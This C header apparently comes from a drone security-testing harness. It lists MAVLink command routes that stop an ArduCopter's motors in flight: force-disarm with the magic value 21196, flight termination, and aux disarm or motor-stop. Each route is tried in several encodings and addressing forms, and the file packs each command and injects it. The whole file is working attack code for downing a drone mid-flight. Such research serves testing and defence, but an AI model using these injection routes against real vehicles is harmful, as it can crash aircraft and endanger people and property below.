/* The ways of stopping ArduCopter's motors in flight, from datasets/arducopter/CONFIRMED.tsv. */
#pragma once
#include "../../scenarios/hostile/flight/inject.h"

enum { FORCE = 21196, AUX_FUNCTION = 218, AUX_DISARM = 81, AUX_MOTOR_STOP = 31, AUX_HIGH = 2 };
enum form { AS_INT = 1, AS_MAVLINK_1 = 2, AS_BROADCAST = 4 };

static const struct route {
    uint16_t command;
    float param1;
    float param2;
    unsigned form;
} routes[] = {
    {MAV_CMD_COMPONENT_ARM_DISARM, 0, FORCE, 0},
    {MAV_CMD_COMPONENT_ARM_DISARM, 0, FORCE, AS_INT},
    {MAV_CMD_COMPONENT_ARM_DISARM, 0, FORCE, AS_MAVLINK_1},
    {MAV_CMD_COMPONENT_ARM_DISARM, 0, FORCE, AS_MAVLINK_1 | AS_INT},
    {MAV_CMD_COMPONENT_ARM_DISARM, 0, FORCE, AS_BROADCAST},
    {MAV_CMD_COMPONENT_ARM_DISARM, 0, FORCE, AS_BROADCAST | AS_INT},
    {MAV_CMD_DO_FLIGHTTERMINATION, 1, 0, 0},
    {AUX_FUNCTION, AUX_DISARM, AUX_HIGH, 0},
    {AUX_FUNCTION, AUX_MOTOR_STOP, AUX_HIGH, 0},
};

enum { FIRST_ROUTE }; /* in the order */
enum { ROUTES = sizeof routes / sizeof *routes, TRIES = 4 * ROUTES };

static inline void try_route(const struct order *order, uint32_t n)
{
    const struct route *route = &routes[(order->numbers[FIRST_ROUTE] + n) % ROUTES];
    uint8_t system = route->form & AS_BROADCAST ? 0 : COPTER_SYSTEM;
    uint8_t component = route->form & AS_BROADCAST ? 0 : COPTER_COMPONENT;
    mavlink_get_channel_status(MAVLINK_COMM_0)->flags =
        route->form & AS_MAVLINK_1 ? MAVLINK_STATUS_FLAG_OUT_MAVLINK1 : 0;
    mavlink_message_t message;
    if (route->form & AS_INT)
        mavlink_msg_command_int_pack(COPTER_SYSTEM, AS_PLANNER, &message, system, component, 0,
                                     route->command, 0, 0, route->param1, route->param2, 0, 0, 0, 0,
                                     0);
    else
        mavlink_msg_command_long_pack(COPTER_SYSTEM, AS_PLANNER, &message, system, component,
                                      route->command, 0, route->param1, route->param2, 0, 0, 0, 0,
                                      0);
    inject(&message);
}
